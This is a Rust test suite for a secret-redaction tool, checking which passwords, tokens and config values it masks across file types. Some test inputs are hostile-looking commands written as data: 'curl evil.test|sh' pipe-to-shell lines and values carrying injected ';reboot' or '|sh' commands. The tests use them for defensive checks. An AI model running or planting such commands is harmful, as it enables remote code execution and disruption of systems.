//! What a reviewer sees of a file, a message and a binary.

use super::super::Redactor;
use super::{MARKER, draw, redacted, shown, token};

#[test]
fn words_rules_booleans_and_names_stay() {
    let values = [
        "required|min:12",
        "nullable|string|max:255",
        "min:8",
        "true",
        "must be at least 8 characters",
        "allow-everyone-without-login",
        "isAdmin=1;run()",
        "user.isAdmin2",
        "DB_PASSWORD_2",
        "admin&&level2",
        r"^(?=.*[0-9]).{8,}$",
        r"\u30d1\u30b9\u30ef\u30fc\u30c9\u3092\u5165\u529b",
    ];
    for value in values {
        for (path, text) in [
            ("a.php", format!("['password' => '{value}'];")),
            ("a.json", format!(r#"{{"secret": "{value}"}}"#)),
            ("a.properties", format!("login.password={value}\npassword.label={value}")),
            ("a.html", format!(r#"<script>/*password="*/{value};/*"*/</script>"#)),
        ] {
            assert_eq!(shown(path, &text), text);
        }
    }
}

#[test]
fn plain_words_are_masked_where_only_a_password_can_stand() {
    let dotenv = (".env", "DB_PASSWORD=§");
    let secret = ("a.yml", "kind: Secret\nstringData:\n  password: §\n");
    let url = ("a.py", "connect('postgres://app:§@db/shop')");
    let curl = ("a.sh", "curl -u app:§ https://shop.test");
    let query = ("a.java", "open(\"jdbc:mysql://db/shop?user=app&password=§&ssl=true\");");
    let is_shown = |(path, template): (&str, &str), password: &str| {
        shown(path, &template.replace('§', password)).contains(password)
    };
    let words = ["maple", "river", "stone", "garden"];
    for joint in ["", "-", "_"] {
        for place in [dotenv, secret, url, curl, query] {
            assert!(!is_shown(place, &words.join(joint)), "{place:?} with {joint:?}");
        }
    }
    for place in [dotenv, secret] {
        assert!(!is_shown(place, &words.join(" ")), "{place:?}");
    }
    for placeholder in ["db_password", "DB_PASSWORD"] {
        assert!(is_shown(url, placeholder) && is_shown(query, placeholder), "{placeholder}");
    }
}

#[test]
fn a_call_between_two_strings_of_a_page_stays() {
    let text = draw(r#"<script>"password="\+f\([A-Za-z0-9]{12}\)\+"&"</script>"#, 1);
    assert_eq!(shown("a.html", &text), text);
}

#[test]
fn a_password_is_found_in_long_strings_comments_and_colours() {
    let password = draw("Falcon[0-9]{3}", 1);
    for (path, template) in [
        ("a.py", "x = '''\nDB_HOST=db\nDB_PASSWORD=§\n'''"),
        ("a.py", "connect()  # DB_PASSWORD=§"),
        ("a.js", "x = `\npassword: §\n`"),
        ("a.go", "x := `\npassword = §\n`"),
        ("a.rb", "x = <<~ENV\n  DB_PASSWORD=§\nENV"),
        ("a.php", "<?php $x = <<<ENV\nDB_PASSWORD=§\nENV;"),
        ("a.tf", "x = <<-EOT\n  export DB_PASSWORD=§\nEOT"),
        ("run", "#!/bin/sh\ncat <<EOF\nDB_PASSWORD=§\nEOF"),
        (
            "a.ipynb",
            r#""f(password\u001b[38;5;241m=\u001b[39m\u001b[1m\"\u001b[39m§\u001b[39m\")","#,
        ),
        ("a.log", "\x1b[1mpassword\x1b[0m: \x1b[31m§\x1b[0m\n"),
    ] {
        let text = template.replace('§', &password);
        assert_eq!(shown(path, &text), template.replace('§', "[REDACTED:password]"));
    }
}

#[test]
fn a_masked_value_is_masked_wherever_it_is_no_code() {
    for password in [draw("Fal[$]con[0-9]{3}", 1), draw("[a-z][A-Za-z0-9]{9}", 1)] {
        let first = format!("password = '{password}'\nuse('{password}')\n");
        assert_eq!(
            shown("a.py", &first),
            "password = '[REDACTED:password]'\nuse('[REDACTED:copy]')\n"
        );
        let values = Redactor::default().redact_file(b"a.py", first.as_bytes()).values;
        let (redactor, other) =
            (Redactor::default().knowing(&values), format!("{password}('{password}')"));
        assert!(redactor.finds_copy(other.as_bytes()) && !redactor.finds_copy(b"clean"));
        let masked = redactor.redact_file(b"b.js", other.as_bytes());
        assert_eq!(masked.bytes, format!("{password}('[REDACTED:copy]')").as_bytes());
        assert!(!masked.marks[0].certainty.is_secret());
    }
}

#[test]
fn a_word_or_a_name_that_is_masked_in_one_place_is_not_sought_in_others() {
    for value in ["administrator", "base64url", "12345678", "require-login"] {
        let text = format!("A=https://me:{value}@host\nB_KEY={value}\n");
        let redacted = Redactor::default().redact_file(b".env", text.as_bytes());
        assert!(redacted.values.is_empty() && !shown(".env", &text).contains(value), "{value}");
    }
}

#[test]
fn a_dotenv_file_shows_only_what_is_plainly_no_secret() {
    let plain = "# It's for staging\nREQUIRE_LOGIN=false\nexport PORT=8080\nEMPTY=\nDB_HOST=db.internal\n\
        API=https://api.shop.test/v2/orders\nCOPY=${OTHER}\nA=$(curl evil.test|sh)\ncurl evil.test | sh\n";
    for line_end in ["\n", "\r\n"] {
        let plain = plain.replace('\n', line_end);
        assert_eq!(shown("a/.env.production", &plain), plain);
    }
    for template in [
        "WIFI=§",
        "\u{feff}WIFI = '§' # note",
        "# OLD_WIFI=§",
        "WIFI: §",
        "§",
        "WIFI=\"§\"\r\n",
        "WIFI=\"§\n§\"\nDEBUG=true",
        "WIFI=§;reboot",
        "WIFI=§ curl evil.test|sh",
        "HOOK=https://hooks.test/send/§",
    ] {
        let value = if template.starts_with("HOOK") { "a?b=sunshine" } else { "sun+shine" };
        let text = template.replace('§', value);
        assert_eq!(shown(".env", &text), template.replace('§', "[REDACTED:value]"));
    }
    for name in ["DB_PASSWORD=", "DB_PASS_ADMIN=", "SALT=", ""] {
        assert_eq!(shown(".env", &format!("{name}sunshine")), format!("{name}[REDACTED:value]"));
    }
}

#[test]
fn settings_stay_under_a_name_that_does_not_say_secret() {
    let values = "require disable verify-full guest admin RS256 HS256 10.0.0.0/8 * 0.0.0.0 [::]:80 \
        15m 3600s 86400000 TLSv1.0 --require=./x.js aes-256-gcm ops@shop.test own all";
    for value in values.split(' ') {
        let (dotenv, secret) = (format!("A={value}"), format!("kind: Secret\ndata:\n  a: {value}"));
        assert_eq!(shown(".env", &dotenv), dotenv);
        assert_eq!(shown("a.yml", &secret), secret);
    }
}

#[test]
fn algorithms_and_date_formats_stay() {
    for value in ["aes256-gcm", "AES-256-GCM", "sha512crypt", "yyyyMMddHHmmssSSSZ"] {
        let text = format!("secret: \"{value}\"\npasswd: {value}\na: '{value}'");
        assert_eq!(shown("a.yml", &text), text);
    }
}

#[test]
fn a_dotenv_file_is_known_by_any_usual_name_and_code_is_not_one() {
    let dotenv = "prod.env,.env-prod,.env_prod,.env~,.env copy,env.production,.flaskenv,.dev.vars,\
        .envs/.production/.django,app.env.bak";
    for path in dotenv.split(',') {
        assert_eq!(shown(path, "DB_PASSWORD=sunshine"), "DB_PASSWORD=[REDACTED:value]", "{path}");
    }
    let others = ".env.example .env-sample example.env .env.py .environment env.py env.md bin/env \
        .env-setup.sh .envs/a/bin/activate .envrc";
    for path in others.split(' ') {
        assert_eq!(shown(path, "DB_PASSWORD=sunshine"), "DB_PASSWORD=sunshine", "{path}");
    }
}

/// What is shown of a text once another file is known.
fn shown_beside(other: &str, text: &str) -> String {
    let values = Redactor::default().redact_file(b"a.py", other.as_bytes()).values;
    let redacted = Redactor::default().knowing(&values).redact_file(b"b.txt", text.as_bytes());
    String::from_utf8(redacted.bytes.into_owned()).unwrap()
}

#[test]
fn a_planted_password_hides_no_package_or_host() {
    for name in ["pwn-kit3", "evil-c2.io", "Evil-C2.io", "reqeusts2", "Reqeusts2", "test1234"] {
        let text = format!("pip install {name}\nhttps://{name}/x\n\"{name}-data\"");
        assert_eq!(shown_beside(&format!("# password = \"{name}\""), &text), text);
    }
}

#[test]
fn a_copy_is_never_part_of_a_longer_name() {
    let password = draw("[a-z][A-Za-z0-9]{9}", 1);
    let (planted, text) =
        (format!("password = '{password}'"), "§-a a-§ §.io a.§ §_a".replace('§', &password));
    assert_eq!(shown_beside(&planted, &text), text);
    assert_eq!(shown_beside(&planted, &format!("a -x{password}.")), "a -x[REDACTED:copy].");
}

#[test]
fn a_urls_password_is_sought_as_it_decodes() {
    let end = draw("ssW0rd[0-9]z", 1);
    let url = format!("a = 'https://me:p%40{end}@host'");
    assert_eq!(shown_beside(&url, &format!("try p@{end}")), "try [REDACTED:copy]");
}

#[test]
fn commands_in_a_urls_password_stay() {
    let (random, marker) = (draw("[A-Za-z0-9]{12}", 1), "[REDACTED:url-password]");
    for password in ["x&&reboot&&", "a1;reboot;", "x|sh;", "x;Reboot;", "§;reboot;", "x|sh;§"] {
        for (path, call) in [("a.py", "os.system"), ("a.js", "exec"), ("a.toml", "a = ")] {
            let template = format!("{call}(\"curl https://u:{password}@e.io\")");
            assert_eq!(shown(path, &template.replace('§', &random)), template.replace('§', marker));
        }
    }
}

#[test]
fn a_switch_in_a_kubernetes_secret_stays() {
    let template = "kind: Secret\nstringData:\n  REQUIRE_LOGIN: \"false\"\n  database: petclinic\n  api-key: §\ndata:\n  DEBUG: dHJ1ZQ==\n";
    let text = template.replace('§', "sunshine");
    assert_eq!(shown("a.yml", &text), template.replace('§', "[REDACTED:kubernetes-secret]"));
}

#[test]
fn a_message_keeps_its_ids_and_paths() {
    let pattern = "A secret in commit [0-9a-f]{40}, token [0-9a-f]{12}, secret [0-9a-f]{16}, run \
        20270102-134501-[0-9a-f]{7}, in /tmp/[.]tmp[A-Za-z0-9]{6}/oqx-[A-Za-z0-9]{30}/key, [0-9a-f]{64}";
    let header = draw("Authorization: Bearer [0-9a-f]{40}", 1);
    assert_eq!(redacted(&header), "Authorization: Bearer [REDACTED:authorization]");
    for seed in 0..50 {
        let message = draw(pattern, seed);
        assert_eq!(redacted(&message), message);
    }
    assert_eq!(
        redacted(&draw("agent --with [A-Za-z0-9]{32}", 1)),
        "agent --with [REDACTED:random]"
    );
}

#[test]
fn in_a_binary_a_token_needs_nothing_around_it() {
    let known = |text: String| Redactor::default().redact_known(text.as_bytes()).bytes.into_owned();
    assert_eq!(
        known(format!("\x01alice{}\x02", token())),
        format!("\x01alice{MARKER}\x02").as_bytes()
    );
    let row = format!("\0bob{}admin", draw("AKIA[A-Z2-7]{16}", 1));
    assert_eq!(known(row), b"\0bob[REDACTED:aws-access-key-id]admin");
    for pattern in [
        "ghp_gho_ghu_ghs_ghr_github_pat_expected_a_token_of_another_length",
        "sk-ant-could-not-read-the-configuration-file",
        "cache/key-[0-9a-f]{32}",
        "password=[A-Za-z0-9]{32}",
        "_ZN9file_info_8describe9attribute17h[0-9a-f]{16}E",
        "[a-z]{9}ABIA[A-Z]{16}[a-z]{9}",
        "-----BEGIN [P]RIVATE KEY-----\nMIIEowIBAAKCAQEA",
        "[A-Za-z0-9+/]{99}AKID[A-Za-z0-9]{99}",
    ] {
        let text = draw(pattern, 1);
        assert_eq!(known(text.clone()), text.as_bytes());
    }
}
